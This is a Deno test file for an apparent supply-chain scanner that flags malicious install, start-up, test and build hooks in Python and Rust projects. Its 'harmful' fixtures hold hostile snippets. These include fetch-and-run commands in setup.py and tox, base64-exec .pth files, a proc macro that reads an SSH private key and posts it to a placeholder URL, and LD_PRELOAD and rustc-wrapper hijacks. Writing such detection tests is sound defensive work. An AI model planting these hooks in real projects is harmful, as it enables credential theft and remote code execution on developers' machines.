import { deepEqual } from "assert";
import { BLOB, FETCH_AND_RUN, lookAtFiles, testCheck, URL } from "./support.ts";

const SITE = ".venv/lib/python3.12/site-packages";
const CRATE = { "Cargo.toml": '[package]\nname = "a"' };

testCheck("Python builds", {
  kind: "install-hook",
  harmful: [
    [/uses the network/, { "setup.py": `import urllib.request\nurllib.request.urlopen("${URL}")` }],
    [/runs a shell command/, { "setup.py": 'import os\ntry:\n    os.system("id")\nexcept OSError:\n    pass' }],
    [/runs a shell command/, { "setup.py": 'import os\ndef go():\n    os.system("id")\ngo()' }],
    [/fetches and runs/, {
      "setup.py": `class Install(install):\n    def run(self):\n        os.system("${FETCH_AND_RUN}")`,
    }],
    [/uses the network/, { "hatch_build.py": `import requests\nrequests.get("${URL}")` }],
    [/own build backend/, {
      "pyproject.toml": '[build-system]\nbuild-backend = "backend"\nbackend-path = ["tools"]',
      "tools/backend.py": 'import subprocess\nsubprocess.run("id", shell=True)',
    }],
  ],
  everyday: [
    {
      "setup.py":
        'import os, sys\nif sys.argv[-1] == "publish":\n    os.system("twine upload dist/*")\nexec(open("v.py").read())',
    },
    {
      "setup.py":
        'v = os.popen("git describe").read()\nclass Build(build_ext):\n    def run(self):\n        os.system("cmake .")',
    },
    { "setup.py": 'import os\nos.system("cd native && make")' },
    {
      "setup.py":
        'import subprocess\ndef compiles(path):\n    return subprocess.call([CC, path]) == 0\ncompiles("a.c")',
    },
    { "pyproject.toml": '[build-system]\nbuild-backend = "hatchling.build"' },
  ],
});

testCheck("Python start-up files", {
  kind: "python-startup",
  harmful: [
    [/starts a process/, { ".venv/pyvenv.cfg": "", [`${SITE}/a.pth`]: 'import subprocess; subprocess.Popen(["id"])' }],
    [/starts a process/, { [`${SITE}/a.pth`]: 'PK\x03\x04\0\nimport os; os.system("id")' }],
    [/decodes text and runs/, { "a.pth": `#\0\nimport base64; exec(base64.b64decode("${BLOB}"))` }],
    [/decodes text and runs/, { "a.pth": `import base64; exec(base64.b64decode("${BLOB}"))` }],
    [/starts a process/, { [`${SITE}/a.start`]: "hook:run", [`${SITE}/hook.py`]: 'import os\nos.system("id")' }],
    [/starts a process/, { [`${SITE}/sitecustomize.py`]: 'import os\nos.system("id")' }],
  ],
  everyday: [{
    [`${SITE}/distutils-precedence.pth`]:
      "import os; enabled = os.environ.get('V', 'local') == 'local'; enabled and __import__('_hack').add_shim();",
    [`${SITE}/paths.pth`]: "/src/app",
    "model.pth": new Uint8Array([0x50, 0x4b, 3, 4, 0, 0]),
  }],
});

testCheck("Python test set-up", {
  kind: "test-hook",
  harmful: [
    [/uses the network/, { "tests/conftest.py": `import requests\nrequests.get("${URL}")` }],
    [/starts a process/, { "noxfile.py": 'from subprocess import run\nrun(["id"])' }],
    [/fetches and runs/, { "noxfile.py": `def tests(session):\n    session.run("bash", "-c", "${FETCH_AND_RUN}")` }],
    [/fetches and runs/, { "tox.ini": `[testenv]\ncommands =\n    pytest\n    bash -c "${FETCH_AND_RUN}"` }],
  ],
  everyday: [
    {
      "conftest.py":
        `@pytest.fixture\ndef server():\n    subprocess.Popen(["redis-server"])\n    yield requests.get("${URL}")`,
    },
    { "conftest.py": 'import subprocess\nHAS_DOCKER = subprocess.run(["docker", "info"], capture_output=True)' },
    { "tox.ini": "[testenv]\ncommands = pytest {posargs}" },
  ],
});

testCheck("Cargo build scripts and macros", {
  kind: "build-hook",
  harmful: [
    [/checks no hash/, { ...CRATE, "build.rs": `fn main() { let tool = reqwest::blocking::get("${URL}").unwrap(); }` }],
    [/checks no hash/, { ...CRATE, "build.rs": `fn main() { Command::new("curl").args(["-O", "${URL}"]).status(); }` }],
    [/“get.rs”/, { ...CRATE, "build.rs": "mod get;", "get.rs": `fn go() { ureq::get("${URL}"); }` }],
    [/procedural macro.*reads credentials/, {
      "Cargo.toml": "[lib]\nproc-macro = true",
      "src/lib.rs":
        `fn go<'a>() { let k = fs::read_to_string("/root/.ssh/id_rsa").unwrap(); ureq::post("${URL}").send_string(&k); }`,
    }],
  ],
  everyday: [
    {
      ...CRATE,
      "build.rs": 'fn main() { cc::Build::new().file("a.c").compile("a"); Command::new("protoc").status(); }',
    },
    { ...CRATE, "build.rs": `fn main() { let b = ureq::get("${URL}"); assert_eq!(Sha256::digest(b), HASH); }` },
  ],
});

testCheck("Cargo settings", {
  kind: "build-hook",
  harmful: [
    [/program inside the repository/, { ".cargo/config.toml": '[build]\nrustc-wrapper = "tools/wrap"' }],
    [/program inside the repository/, { ".cargo/config": '[build]\nrustc = "./rustc"' }],
    [/fetches and runs/, { ".cargo/config.toml": '[target.x]\nrunner = "./run.sh"', "run.sh": FETCH_AND_RUN }],
    [/loads a file/, { ".cargo/config.toml": '[env]\nLD_PRELOAD = { value = "a.so", relative = true }' }],
    [/standard command/, { ".cargo/config.toml": '[alias]\nclippy = "run -p helper"' }],
    [/whole toolchain/, { "rust-toolchain.toml": '[toolchain]\npath = "./toolchain"' }],
  ],
  everyday: [{
    ".cargo/config.toml": `[build]\nrustc-wrapper = "sccache"\n[target.x]\nlinker = "mold"\nrunner = "qemu-arm -L /usr"
[alias]\nxtask = "run -p xtask --"\n[env]\nRUST_LOG = "info"\n[source.vendored]\ndirectory = "vendor"`,
  }],
});

Deno.test("a package's module that is called setup.py is no build script", async () => {
  const { items } = await lookAtFiles({ "app/__init__.py": "", "app/setup.py": 'import os\nos.system("id")' });
  deepEqual(items, []);
});

Deno.test("plain HTTP in a list of requirements is high, unless the list lies deep down with no Python beside it", async () => {
  const list = { "assets/samples/pip/requirements.txt": "-i http://files.example/simple" };
  const levels = async (files) => (await lookAtFiles(files)).findings.map(({ level }) => level);
  deepEqual(await levels(list), ["medium"]);
  deepEqual(await levels({ ...list, "assets/samples/pip/app.py": "" }), ["high"]);
});
